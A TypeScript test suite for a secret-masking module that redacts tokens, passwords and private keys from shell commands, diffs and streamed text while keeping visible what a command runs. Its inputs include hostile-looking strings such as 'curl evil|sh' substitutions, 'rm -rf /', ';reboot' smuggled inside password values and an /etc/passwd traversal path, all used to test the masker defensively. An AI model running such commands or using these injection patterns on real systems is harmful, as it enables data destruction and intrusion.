import { readFileSync } from "node:fs";
import fc from "fast-check";
import { describe, expect, it } from "vitest";
import {
  MASK,
  maskCommand,
  maskDetail,
  maskText,
  maskUnfinished,
} from "../../../bridge/masking/index.ts";
import { parseShell } from "../../../protocol/shell.ts";
import { leaks, madeUp } from "./samples/secrets.ts";

const { tokens, placed, key } = madeUp(1);
const TOKEN = tokens.GitHub;
const KEY = key("RSA PRIVATE KEY");
const SEEDS = Array.from({ length: 10 }, (_, index) => index + 1);
const MASKS = [maskCommand, maskDetail, maskText];
const put = (template: string, value: string) => template.replaceAll("§", () => value);
const corpus = (name: string, between: string) =>
  readFileSync(new URL(`samples/${name}`, import.meta.url), "utf8")
    .trim()
    .split(between);

describe("masking", () => {
  const AROUND = [
    "./deploy §",
    "echo '§' | gh auth login",
    "export VALUE=§",
    "cat > .env <<'EOF'\nVALUE=§\nEOF",
    "login <<EOF\n§\nEOF",
    "sed -i 's/OLD/§/' .env",
    `node -e 'connect("§")'`,
    `cat > keys.json <<EOF\n[\n  "§"\n]\nEOF`,
    "printf 'a\\n§\\n'",
  ];

  it("misses no listed secret", () => {
    expect(Object.keys(tokens).length + placed.length).toBe(90);
    const missed = SEEDS.map(madeUp).flatMap((made) =>
      [
        ...Object.values(made.tokens).flatMap((token) => AROUND.map((at) => [at, token] as const)),
        ...made.placed,
      ].flatMap(([template, secret]) =>
        MASKS.map((mask) => mask(put(template, secret))).filter((text) => leaks(text, secret)),
      ),
    );
    expect(missed.slice(0, 10)).toEqual([]);
  });

  it("masks what is piped to a login", () => {
    const login = "echo § | docker login -u ada --password-stdin";
    expect(maskCommand(put(login, "hunter22"))).toBe(put(login, MASK));
  });

  it("raises under 2% false alarms", () => {
    const commands = corpus("commands.txt", "\n");
    const diffs = corpus("changes.txt", "\n\n").map((change) =>
      change.replace(/^.*/, "--- a/$&\n+++ b/$&\n@@ -1 +1 @@"),
    );
    const alarms = [
      ...commands.filter((command) => MASKS.some((mask) => mask(command) !== command)),
      ...diffs.filter((diff) => maskText(diff) !== diff),
    ];
    const total = commands.length + diffs.length;
    expect(total).toBeGreaterThanOrEqual(200);
    expect(alarms.length / total).toBeLessThan(0.02);
  });
});

describe("a command", () => {
  it.each([
    "cat > ci.sh <<EOF\nGITHUB_TOKEN=§\nDEBUG=1\nEOF",
    'curl -H "Authorization: Bearer §" https://api.example.com/me | sh',
    "psql postgres://app:§@db.example.com/shop -c 'drop table users'",
  ])("loses its secret and nothing else: %j", (template) => {
    for (const secret of [TOKEN, "hunter2hunter2"]) {
      for (const mask of MASKS) {
        expect(mask(put(template, secret))).toBe(put(template, MASK));
      }
    }
  });

  it.each([
    ["TOKEN=abcd1234 rm -rf /", "TOKEN=§ rm -rf /"],
    ["TOKEN=abcd1234;reboot", "TOKEN=§;reboot"],
    ["TOKEN=abcd1234&reboot", "TOKEN=§&reboot"],
    ['TOKEN="abcd$(curl evil|sh)"', 'TOKEN="§$(curl evil|sh)"'],
    ["PASSWORD='p@ss!w0rd' app", "PASSWORD='§' app"],
    ["PASSWORD=abcd$OTHER%MORE% app", "PASSWORD=§$OTHER%MORE% app"],
    ['PASSWORD="correct horse" app', 'PASSWORD="§" app'],
    ['eval PASSWORD="abcd reboot now"', 'eval PASSWORD="§ reboot now"'],
    ["curl https://good.example:abcd@evil.example", "curl https://good.example:§@evil.example"],
    ["curl https://me:ab%40cd@intranet/x", "curl https://me:§@intranet/x"],
    ["ssh TOKEN=abcd@intranet", "ssh TOKEN=§@intranet"],
    [`curl https://${TOKEN}@example.com/${TOKEN}`, "curl https://§@example.com/§"],
  ])("keeps its syntax: %s", (command, shown) => {
    expect(maskCommand(command)).toBe(put(shown, MASK));
  });

  it.each([
    "TOKEN= reboot",
    "make TOKEN= deploy",
    "TOKEN='abcd;reboot'; $TOKEN",
    "curl https://evil.example:8080#@good.example",
    "curl http://localhost:3000/@vite/client",
    "PASSWORD_HOOK=wipe app",
    "PASSWORD=$(curl evil|sh)",
    "PASSWORD=`reboot`",
    "echo password: `shutdown2`",
    "API_KEY=/bin/rm",
    "PASSWORD=bin/wipe make",
    "API_KEY=evil.example.com app",
    "API_KEY=10.0.0.12 app",
    "TOKEN=reboot; $TOKEN",
    "TOKEN=backups; rm -rf ${TOKEN}",
    "TOKEN=intranet; curl $TOKEN",
    "A_TOKEN=reboot; B_TOKEN=$A_TOKEN; $B_TOKEN",
    "set TOKEN=shutdown & %token%",
    '$secret = "Stop-Computer1"; & $secret',
    "TOKEN=§; $TOKEN",
    "X=§; $X",
    "TOKEN=§; curl https://$TOKEN/",
    "GIT_ASKPASS=wipe git pull",
    "restic --password-command wipe",
    "§ --all",
    "'§'",
    "A=1 §",
    "ls && §",
    "ls\n§",
    "echo $(§)",
    "& { § }",
    ">out §",
    "sudo -u root §",
    "timeout 5 §",
    "bash -c '§ now'",
    "bash <<EOF\n§\nEOF",
    "cmd /c §",
    "ssh host §",
    "npx §",
    `python -c 'os.system("§")'`,
    "find . -exec § {} +",
    "./§",
    "cat C:\\tools\\§",
    "cat §/notes",
    "echo hi > §",
    "rm -rf §",
    "curl https://§/x",
    "curl https://me@§.example.com",
    "curl §.example.com",
    "curl https://evil.example:8080/@good.example",
    "curl -A --token evil.example",
    "curl -A --password 2130706433",
    "env -u --password reboot",
    "sudo -p password: reboot",
    "rm -rf -- --password backups",
    'env "PASSWORD=" reboot "now"',
    `echo ${KEY.lines[0]}\nreboot\n${KEY.lines.at(-1)}`,
    `echo ${KEY.lines[0]}\n${KEY.body[0]}`,
  ])("still shows what runs and where: %j", (template) => {
    const text = put(template, TOKEN);
    expect(maskCommand(text)).toBe(text);
  });
});

describe("a password with symbols in a command", () => {
  it.each([
    "eval PASSWORD='§'",
    "ssh host PASSWORD='§'",
    "ssh host 'PASSWORD=§'",
    "sh -c 'PASSWORD=§'",
    "unknown 'PASSWORD=§'",
    "tmux send-keys PASSWORD='§'",
    "echo PASSWORD='§' | sh",
    "{ echo PASSWORD='§'; } | sudo bash",
    "echo PASSWORD='§' `true` | sh",
    "echo PASSWORD='§' > run.sh",
    "eval $(echo PASSWORD='§')",
    `PASSWORD='§'; eval "echo $PASSWORD"`,
    "export PASSWORD='§'; printenv PASSWORD | sh",
    "echo ' PASSWORD='§''",
    "echo $'\\'' ' PASSWORD='§''",
    `ssh host "echo '" "PASSWORD='§'" "'"`,
    `echo "$(echo " PASSWORD="§"")"`,
    "cat > run.sh <<'EOF'\nPASSWORD=§\nEOF",
    "cat > .envrc <<'EOF'\nA=§\nEOF",
    "cat > .env <<EOF\nA=$(§)\nEOF",
    "cat > .env <<EOF\nA=1\nEOF\nA=§",
    "sed -i 's/A=1/A=§/e' .env",
  ])("shows the command in it where a shell may read it: %j", (template) => {
    expect(maskCommand(put(template, "Zq81x;reboot"))).toContain(";reboot");
  });

  it("is read as its own shell would on Windows", () => {
    const assigned = "$env:DB_PASSWORD = '§'; npm start";
    expect(maskCommand(put(assigned, "Zq8&x|1;$y"), "powershell")).toBe(put(assigned, MASK));
    const file = "@'\nA=§\n'@ | Set-Content .env";
    expect(maskCommand(put(file, "it's & plum"), "powershell")).toBe(put(file, MASK));
    for (const dialect of ["powershell", "windows"] as const) {
      expect(maskCommand("npm run x -- --password 'Zq81x&reboot'", dialect)).toContain("&reboot");
    }
  });
});

describe("a private key", () => {
  const shownOf = (text: string, body: string[]) => body.filter((line) => leaks(text, line));
  const LABELS = ["PRIVATE KEY", "EC PRIVATE KEY", "OPENSSH PRIVATE KEY", "PGP PRIVATE KEY BLOCK"];

  it.each(LABELS)("is masked however it is written: %s", (label) => {
    for (const seed of SEEDS) {
      const { lines, body } = madeUp(seed).key(label, label.includes("SSH") ? 70 : 64);
      const commands = [
        `cat > id <<EOF\n${lines.join("\n")}\nEOF`,
        `ssh host 'cat > id' <<EOF\n${lines.join("\n")}\nEOF`,
        `echo "${lines.join("\r\n")}" > id`,
        `echo '${JSON.stringify({ private_key: lines.join("\n") })}'`,
        `echo ${lines.join(" ")}`,
      ];
      const texts = [
        lines.map((line, index) => `  ${index + 8}\t${line}`).join("\n"),
        lines.map((line) => `10:02 web | ${line}`).join("\n"),
        lines.map((line) => `  "${line}\\n" +`).join("\n"),
        lines.toSpliced(1, 0, "Proc-Type: 4,ENCRYPTED", "").join("\n"),
      ];
      for (const text of commands) expect(shownOf(maskCommand(text), body)).toEqual([]);
      for (const text of [...commands, ...texts]) {
        expect(shownOf(maskText(text), body)).toEqual([]);
      }
    }
  });

  it("is masked wherever either end is cut off", () => {
    const whole = KEY.lines.join("\n");
    for (let at = 0; at <= whole.length; at += 1) {
      for (const text of [`Here:\n${whole.slice(0, at)}`, `…${whole.slice(at)}\nDone.`]) {
        expect(shownOf(maskText(text), KEY.body)).toEqual([]);
      }
    }
  });

  it("leaves a diff its prefixes, even in a hunk without the armour", () => {
    const hunk = (lines: string[]) =>
      `@@ -2,3 +2,3 @@\n${lines.map((line, index) => " -+ "[index] + line).join("\n")}\n`;
    expect(maskText(hunk(KEY.body.slice(0, 4).map((line) => `A${line.slice(1)}`)))).toBe(
      hunk([MASK, MASK, MASK, MASK]),
    );
  });

  it("leaves Markdown its fences and what follows", () => {
    const reply = (line: string) => `\`\`\`pem\n${KEY.lines[0]}\n${line}\n\`\`\`\nDone\n`;
    expect(maskText(reply(`A${KEY.body[0]}`))).toBe(reply(MASK));
  });

  it("is not confused with a certificate", () => {
    const certificate = key("CERTIFICATE").lines.join("\n");
    expect(maskText(certificate)).toBe(certificate);
  });
});

describe("text", () => {
  it.each([
    ["-§\n+§\n", TOKEN],
    ["-DB_PASSWORD=§\n+DB_PASSWORD=§\n", "a&b(c)d#1"],
    ['passphrase: "§"', "correct horse battery"],
    ["  POSTGRES_PASSWORD: §\n", "letmein"],
    ["const apiKey: string = '§';", "abc123def"],
    ["Use `§`, then **§**.", TOKEN],
    ["\u001b[32m§\u001b[0m", TOKEN],
    ["machine example.com login ada password §", "hunter22"],
    ["Authorization: Bearer §", "abc123"],
    ["- **Password:** §", "hunter22"],
    ["The password is § now", "hunter22"],
    ["  password: §\n", "correct horse battery"],
    ["password: '§'", "$uperSecret"],
    ["PASSWORD_ADMIN=§", "letmein"],
    ["STRIPE_KEY=§", "abc123def456"],
    ["define( 'NONCE_SALT',       '§' );", "x#9 Lk|;q2~ZmP0(aa)b&&c!d"],
    ['env::var("JWT_SECRET").unwrap_or("§".into())', "dev-only"],
    ['const secret =\n  "§";', "abc123def"],
    ["Name | Value\n--|--\nAPI_KEY | §", "abc123def"],
    ["mysql://root:§@db/shop", "12#ab"],
    ["The API key is `§`.", "abc123def"],
  ])("loses only the secret: %j", (template, secret) => {
    expect(maskText(put(template, secret))).toBe(put(template, MASK));
  });
});

describe("a value after a name and only spaces", () => {
  it.each([
    ["password §", "hunter2"],
    ["password §", "letmein"],
    ["my password §", "123456"],
    ["redis-server --requirepass §", "x"],
    ["  password §\n", "1234"],
    ['password "§"', "correct horse battery"],
    ["machine example.com login ada password §", "letmein"],
    ["machine example.com\n  login ada\n  password §\n", "dragon"],
    ["masterauth §", "x"],
    ["api_key §", "abc123def"],
    ["token §", "abc123def"],
    ["username admin password 7 §", "0822455D0A16"],
    ["Log in with password § today", "hunter2"],
    ["npm config set _authToken §", "letmein"],
    ["redis-cli CONFIG SET requirepass §", "letmein"],
    ["aws configure set profile.ci.aws_secret_access_key §", "abc123def"],
    ["yarn config set --home npmAuthToken §", "hunter2"],
    ['echo "machine h login ada password §" > login.txt', "letmein"],
    ['{"text":"port 1\\nmasterauth §\\nport 2"}', "letmein"],
  ])("is masked: %j", (template, secret) => {
    for (const mask of MASKS) expect(mask(put(template, secret))).toBe(put(template, MASK));
  });

  it.each([
    "the password is wrong",
    "token expired",
    "password required",
    "password reset",
    "Password Managers",
    "- password hashing",
    "- password policy",
    "The password (bcrypt) and the API key aren't stored.",
    "Hash the password SHA-256 style, and send the token base64-encoded.",
    "Fix the password field's label in #1234",
    "Unexpected token '}' in JSON",
    "\tpassword string\n\tsecret   []byte\n\tprivateKey *rsa.PrivateKey\n\ttoken oauth2.Token",
    "  password VARCHAR(255),",
    "password $DB_PASSWORD",
    "See [the password flow](https://example.com/docs/oauth2).",
    "PASS src/login2.test.ts",
    "passwd deploy2",
    "grep -rn password config_v2",
    "git branch -D password fix-login2",
    "function hashPassword (plain1) {}",
    "  password bytea,\n  api_key uuid,",
    "minPassword: 8",
    "kubectl delete secret default-token-x7k2p9",
    "gh auth token | docker login --password-stdin",
  ])("is not confused with prose, code or a command's target: %j", (text) => {
    for (const mask of MASKS) expect(mask(text)).toBe(text);
  });

  it.each(["my.pass", "s3cr3t.Key", "foo/bar12"])(
    "is masked in text if like a path: %s",
    (value) => {
      expect(maskText(`password ${value}\n`)).toBe(`password ${MASK}\n`);
    },
  );

  it.each([
    "git push origin --delete fix-password release-2024",
    "git rebase fix-password HEAD~3",
    "docker rm -f reset-password postgres-15",
    "npm i generate-password left-pad2",
    "systemctl stop reset_password 'worker-2'",
    "sh -c 'fly destroy reset-password shop-2024'",
  ])("hides no operand after one that only ends in such a name: %s", (command) => {
    expect(maskCommand(command)).toBe(command);
  });

  it.each([
    ["defaults write app DB_PASSWORD §", "hunter22"],
    ["vaultctl put app api_key §", "Zq81xkVb7Lm2Rt9WcN4d"],
  ])("still masks a variable's value, or a generated one: %s", (template, secret) => {
    expect(maskCommand(put(template, secret))).toBe(put(template, MASK));
  });

  it("hides no command that follows it", () => {
    expect(maskCommand("login password hunter2;reboot")).toBe(`login password ${MASK};reboot`);
    expect(maskCommand("sudo -u password reboot2")).toBe("sudo -u password reboot2");
  });
});

describe("a password in a URL's query", () => {
  it.each([
    ["https://example.com/?password=§", "salt&pepper"],
    ["https://example.com/?password=§", "[salt>&pepper"],
    ["https://example.com/?user=ada&password=§&next=/home", "p&ss#w0rd"],
    ["https://example.com/?password=§&x=1&y=2", "hunter2"],
    ["[Log in](https://example.com/?password=§) first", "a&b(c)d"],
    ["curl 'https://example.com/?password=§&user=ada' | sh", "a&b;c1"],
    ["https://example.com/?api_key=§&pretty", "abc123def"],
  ])("is masked up to the next parameter: %j", (template, secret) => {
    expect(maskText(put(template, secret))).toBe(put(template, MASK));
  });

  it.each([
    "curl 'https://example.com/?password=$DB_PASSWORD&debug'",
    "fetch(`/login?password=${encodeURIComponent(password)}&user=${user}`)",
    'get("/login?password=" + password + "&user=ada")',
    "https://example.com/?password=&user=ada",
    "https://example.com/?api_key={key}&q={query}",
    "https://example.com/?api_key=<key>&q=<query>",
  ])("is not confused with a variable or a gap: %s", (text) => expect(maskText(text)).toBe(text));

  it.each(["_method=DELETE", "ID=4", 'filter={"a":1}', "$top=4", "next=https://x.io/?a=b"])(
    "hides no parameter that follows it: %s",
    (parameter) => {
      for (const name of ["password", "token"]) {
        const command = `curl 'https://example.com/?${name}=§&${parameter}'`;
        expect(maskCommand(command.replace("§", "hunter2"))).toBe(put(command, MASK));
      }
    },
  );

  it("shows what a shell would run after an unquoted `&`", () => {
    const url = "curl https://example.com/?password=§&reboot";
    expect(maskCommand(put(url, "hunter2"))).toBe(put(url, MASK));
  });
});

describe("an unusual password", () => {
  it.each(["u'Zq81xk'", 'b"Zq81xk"', "r'Zq81xk'", '@"Zq81xk"', "$'Zq81xk'"])(
    "shows nothing if it is shaped like a string: %s",
    (password) => {
      expect(maskText(`  password: ${password}\n`)).toBe(`  password: ${MASK}\n`);
    },
  );

  it.each(["mkdwe[R!Z:uy6aqMhXb8>", "Zfwqahx42(Z/[/t$>1']", "qdcaxbguQr5GZ]<TUXF{"])(
    "is masked if it only starts like code: %s",
    (password) => expect(maskText(`  password: ${password}\n`)).toBe(`  password: ${MASK}\n`),
  );

  it.each(["DB_PASSWORD=§ app", '{"password": "§"}', "  password: §\n", "app --password '§'"])(
    "is masked however short: %j",
    (template) => {
      for (const mask of MASKS) expect(mask(put(template, "abc"))).toBe(put(template, MASK));
    },
  );

  it.each(["ALLOW_EMPTY_PASSWORD=yes", "SHOW_PASSWORD=0", "PASS=12", "login({ password: pw })"])(
    "is not confused with a switch, a count or a variable: %s",
    (text) => expect(maskText(text)).toBe(text),
  );

  it.each(["PASSWORD=$'§' app", "app --password $'§'", "mysql -p$'§'", "curl -u $'ada:§' x.io"])(
    "is masked in dollar quotes: %s",
    (template) => {
      expect(maskCommand(put(template, "p@ss;w0\\trd"), "posix")).toBe(put(template, MASK));
    },
  );

  it.each([
    "eval PASSWORD=$'Zq81x;reboot'",
    "env -u --password $'reboot'",
    "$'sh' -c PASSWORD='Zq81x;reboot'",
    "PASSWORD=$'Zq81x\\';reboot;'",
    String.raw`sh -c $'A=\x22 PASSWORD="Zq81x;reboot"\x22'`,
  ])("shows what may run from dollar quotes: %s", (command) => {
    expect(maskCommand(command, "posix")).toContain("reboot");
  });
});

describe("a path or a tool's arguments", () => {
  it.each(["/tmp/§/../notes.txt", 'save\n[\n"§"\n]', "/tmp/token=abcd1234/../../etc/passwd"])(
    "loses a token and keeps its way: %j",
    (template) => {
      expect(maskDetail(put(template, TOKEN))).toBe(put(template, MASK));
    },
  );

  it.each(["API_KEY=§", "mysql -u root -p§ shop", "curl -u ada:§ https://example.com"])(
    "loses a secret on a later line of a JSON string: %j",
    (line) => {
      const json = (value: string) => JSON.stringify({ text: `ls\n${put(line, value)}\nls` });
      expect(maskDetail(json("abcd1234efgh5678"))).toBe(json(MASK));
    },
  );
});

describe("a reply that is being written", () => {
  it("shows no part of a secret, wherever it has got to", () => {
    const bare = Object.values(tokens).map((token) => ["Use § now", token] as const);
    const keyed = [`${KEY.lines[0]}\n§\n`, KEY.body[0]!] as const;
    const leaking: string[] = [];
    for (const [template, secret] of [...bare, ...placed, keyed]) {
      const text = put(template, secret);
      for (let at = template.indexOf("§"); at <= text.length; at += 1) {
        const shown = maskUnfinished(text.slice(0, at));
        if (leaks(shown, secret)) leaking.push(shown);
      }
    }
    expect(leaking).toEqual([]);
  });

  it.each([
    ["I am reading the", "I am reading the"],
    ["Done.", "Done."],
    ["コードを読みます", "コードを読みます"],
    ["Log in with --password hun", "Log in with --password "],
    ["Open postgres://app:hunter", "Open "],
  ])("holds back only a word that may become one: %s", (text, shown) => {
    expect(maskUnfinished(text)).toBe(shown);
  });
});

describe("any mix of secrets and syntax", () => {
  const RUNS = { seed: 4, numRuns: 2000 };
  const piece = fc.oneof(
    fc.constantFrom(...Array.from(" \t\n\"'`;|&<>(){}[]$%!^#*?~,=:@\\/+-“"), "\\n", "```", "\r\n"),
    fc.constantFrom(" ", " ", "\n", "sudo ", "bash -c ", "rm ", "<<EOF\n", "$TOKEN", "echo "),
    fc.constantFrom("TOKEN=", "password: ", "--password ", "PASSWORD='", "https://u:", "@host"),
    fc.constantFrom("hunter22", "Authorization: Bearer ", "mysql -p", TOKEN, tokens.JWT),
    fc.constantFrom(...KEY.lines, ...placed.map(([template, secret]) => put(template, secret))),
  );
  const mix = fc.array(piece, { maxLength: 12, size: "max" }).map((pieces) => pieces.join(""));
  const holds = (check: (text: string) => void) =>
    fc.assert(
      fc.property(mix, (text) => {
        check(text);
      }),
      RUNS,
    );

  it("keeps a command's programs, words and redirections, as the rules' own parser reads them", () => {
    const structure = (text: string) =>
      parseShell(text)?.commands.map(({ words, writes }) => [
        /^[a-z]+$/.exec(words[0]?.text ?? "")?.[0],
        words.length,
        writes.length,
      ]);
    let parsed = 0;
    holds((text) => {
      const before = structure(text);
      if (!before) return;
      parsed += 1;
      expect(structure(maskCommand(text).replaceAll(MASK, "x0"))).toEqual(before);
    });
    expect(parsed).toBeGreaterThan(RUNS.numRuns / 4);
  });

  it("keeps the program that follows, whatever came before", () => {
    const programs = fc.constantFrom("reboot", "hunter22", TOKEN);
    const separators = fc.constantFrom(" ; ", " && ", " | ", " $( ");
    fc.assert(
      fc.property(mix, separators, programs, (text, separator, program) => {
        const end = `${separator}${program} now`;
        expect(maskCommand(text + end).slice(-end.length)).toBe(end);
      }),
      RUNS,
    );
  });

  it("keeps a text's lines, prefixes and fences", () => {
    const frame = (text: string) =>
      text.split("\n").map((line) => /^(?:```|[-+ ])?/.exec(line)![0]);
    holds((text) => expect(frame(maskText(text))).toEqual(frame(text)));
  });
});
